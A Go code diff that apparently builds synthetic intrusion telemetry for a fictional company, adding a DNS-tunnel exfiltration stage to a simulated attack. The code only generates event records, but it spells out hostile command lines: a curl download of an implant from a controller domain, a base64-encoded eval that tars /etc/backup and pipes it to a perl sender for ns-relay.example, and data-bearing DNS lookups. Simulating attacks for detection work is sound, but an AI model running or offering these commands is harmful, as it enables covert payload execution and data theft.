@@ -1,6 +1,8 @@
 package synth
 
 import (
+	"encoding/base64"
+	"fmt"
 	"net/netip"
 	"time"
 )
@@ -11,6 +13,7 @@ const (
 	jumpHost         = "jump-prod-02"
 	databaseHost     = "db-prod-01"
 	implant          = "/tmp/.cache-x/sync.sh"
+	tunnelDomain     = "ns-relay.example"
 )
 
 var (
@@ -41,17 +44,20 @@ func (c *Company) intrusionLogins(d time.Time) []attempt {
 func (c *Company) intrusionOnHost(d time.Time) []Event {
 	r := c.random("intrusion/host")
 	at := func(minute, second int) time.Time { return d.Add(clock(2, minute, second) + r.millis()) }
-	run := func(parent, command string) program {
-		return program{jumpHost, backupAccount, parent, command, r.pid()}
-	}
 
-	fetch := run("bash", "curl -so "+implant+" https://"+controller.Domain+"/sync.sh")
-	script := run("bash", "sh "+implant)
-	hop := run("bash", "ssh "+backupAccount+"@"+databaseHost)
+	// The order of the draws is part of the data, so the children have their ids before the shell has.
+	fetchPID := r.pid()
+	scriptPID := r.pid()
+	hopPID := r.pid()
+	shell := program{jumpHost, backupAccount, sshd, "bash -i", r.pid()}
+	fetch := shell.child("curl -so "+implant+" https://"+controller.Domain+"/sync.sh", fetchPID)
+	script := shell.child("sh "+implant, scriptPID)
+	hop := shell.child("ssh "+backupAccount+"@"+databaseHost, hopPID)
+
 	events := []Event{
-		run("sshd", "bash -i").starts(at(31, 14)),
-		run("bash", "id").starts(at(31, 40)),
-		run("bash", "mkdir /tmp/.cache-x").starts(at(32, 51)),
+		shell.starts(at(31, 14)),
+		shell.child("id", r.pid()).starts(at(31, 40)),
+		shell.child("mkdir /tmp/.cache-x", r.pid()).starts(at(32, 51)),
 		fetch.starts(at(33, 5)),
 		fetch.connects(at(33, 6), controller, 640, 18_432),
 		fetch.writes(at(33, 7), implant, digest(implant)),
@@ -62,6 +68,30 @@ func (c *Company) intrusionOnHost(d time.Time) []Event {
 	for minute := range 6 * 60 {
 		beacon := script.connects(at(34+minute, 6), controller, r.between(310, 330), r.between(120, 140))
 		events = append(events, beacon)
+	}
+	return append(events, c.tunnel(script, d.Add(clock(4, 10, 0)))...)
+}
+
+// tunnel is the implant's later order: an encoded command, which sends files out in the names of DNS lookups.
+func (c *Company) tunnel(script program, at time.Time) []Event {
+	const (
+		pack = "tar cz /etc/backup"
+		send = "perl /tmp/.cache-x/r.pl " + tunnelDomain
+	)
+	r := c.random("intrusion/tunnel")
+	next := func() time.Time {
+		at = at.Add(r.seconds(1, 3) + r.millis())
+		return at
+	}
+
+	encoded := base64.StdEncoding.EncodeToString([]byte(pack + " | " + send))
+	order := script.child("bash -c eval $(echo "+encoded+" | base64 -d)", r.pid())
+	sender := order.child(send, r.pid())
+
+	events := []Event{order.starts(next()), order.child(pack, r.pid()).starts(next()), sender.starts(next())}
+	for part := range 120 {
+		name := fmt.Sprintf("%s.%d.%s", r.traceID(), part, tunnelDomain)
+		events = append(events, sender.looksUp(next(), name))
 	}
 	return events
 }
